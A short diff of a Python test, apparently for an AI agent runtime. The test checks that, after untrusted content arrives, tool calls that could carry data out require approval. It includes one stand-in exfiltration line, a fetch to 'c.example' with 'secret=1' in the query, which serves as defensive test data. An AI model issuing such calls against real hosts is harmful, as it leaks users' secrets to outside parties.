@@ -3,7 +3,6 @@
 The tools that act outside the machine are stand-ins that declare what the real kinds declare.
 """
 
-import asyncio
 import json
 import os
 from dataclasses import replace
@@ -147,8 +146,7 @@ async def test_after_untrusted_content_only_what_could_carry_data_out_asks(rig, 
         call("probe", kind="none"),
     ]
     leak = fetch("https://c.example/link?secret=1")
-    async with asyncio.TaskGroup() as tasks:
-        runtime = runtime(tasks)
+    async with runtime.tasks:
         parent, found = await outcomes(runtime, fake, start, research)
         assert found == "+++++"
         again = replace(start, session=parent.session)
